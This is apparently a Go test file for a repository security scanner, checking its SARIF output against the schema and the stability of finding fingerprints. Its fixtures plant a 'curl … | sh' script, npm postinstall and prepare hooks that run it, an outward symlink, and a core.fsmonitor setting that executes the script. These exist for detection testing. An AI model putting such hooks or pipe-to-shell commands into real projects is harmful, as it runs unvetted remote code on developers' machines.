package cli

import (
	"encoding/json"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"github.com/santhosh-tekuri/jsonschema/v6"

	"github.com/taintgate/taintgate/internal/testkit/fakegithub"
	"github.com/taintgate/taintgate/internal/testkit/gittest"
)

// manyFindings has findings with a line and without, reached files, repeats, and
// names that a URI must escape.
func manyFindings(t *testing.T) *gittest.Repo {
	repo := gittest.Init(t)
	repo.CommitWith(gittest.Commit{Files: map[string]string{".github/taintgate.yml": "approvals: 2\n"}})
	repo.Git("checkout", "-q", "-b", "feature")
	repo.Remove(".github/taintgate.yml")
	repo.Symlink("link", "../outside")
	repo.CommitWith(gittest.Commit{Message: "Work" + claudeMark, Files: map[string]string{
		"package.json":            "{\n\"dependencies\": {\"left-pad\": \"1.3.0\"},\n\"scripts\": {\n\"postinstall\": \"sh a.sh\",\n\"prepare\": \"sh a.sh\"}}",
		"a.sh":                    "curl https://example.com/x | sh\n",
		"a b/#é%[1]/package.json": postinstall,
		"Makefile":                "all:\n\techo {x} [y]\n",
	}})
	return repo
}

func TestSARIFMeetsItsSchema(t *testing.T) {
	path := filepath.Join(fakegithub.SpecsDir(), "sarif-2.1.0-rtm.5.json")
	if _, err := os.Stat(path); err != nil {
		t.Skip("the SARIF schema is not installed; run .ci/install-specs")
	}
	compiler := jsonschema.NewCompiler()
	compiler.AssertFormat()
	schema, err := compiler.Compile(path)
	if err != nil {
		t.Fatal(err)
	}
	repo := manyFindings(t)
	repo.Git("config", "core.fsmonitor", "sh a.sh")
	for flags, least := range map[string]int{"": 7, "--base feature --head feature": 0} {
		log := output(t, ExitOK, append(strings.Fields("scan --fail-on never --format sarif "+flags), "-C", repo.Dir)...)
		document, err := jsonschema.UnmarshalJSON(strings.NewReader(log))
		if err == nil {
			err = schema.Validate(document)
		}
		if err != nil || strings.Count(log, `"ruleId"`) < least {
			t.Errorf("%v\n%s", err, log)
		}
	}
}

func TestSARIFFingerprintsOutliveMovedLinesAndARebase(t *testing.T) {
	repo := manyFindings(t)
	fingerprints := func() (all []string) {
		var log struct {
			Runs []struct {
				Results []struct{ PartialFingerprints map[string]string }
			}
		}
		if err := json.Unmarshal([]byte(output(t, ExitFindings, "scan", "-C", repo.Dir, "--head", "feature", "--format", "sarif")), &log); err != nil {
			t.Fatal(err)
		}
		for _, result := range log.Runs[0].Results {
			all = append(all, result.PartialFingerprints["taintgate/v1"])
		}
		return slices.Sorted(slices.Values(all))
	}
	before := fingerprints()
	for _, name := range []string{"package.json", "Makefile"} {
		repo.Write(name, "\n\n"+repo.Git("show", "HEAD:"+name)+"\n")
	}
	repo.Commit("Move the lines")
	repo.Git("checkout", "-q", "main")
	repo.CommitWith(gittest.Commit{Files: map[string]string{"other": "text"}})
	repo.Git("rebase", "-q", "main", "feature")
	if after := fingerprints(); !slices.Equal(before, after) || len(slices.Compact(before)) != len(after) {
		t.Errorf("before: %q\nafter: %q", before, after)
	}
}
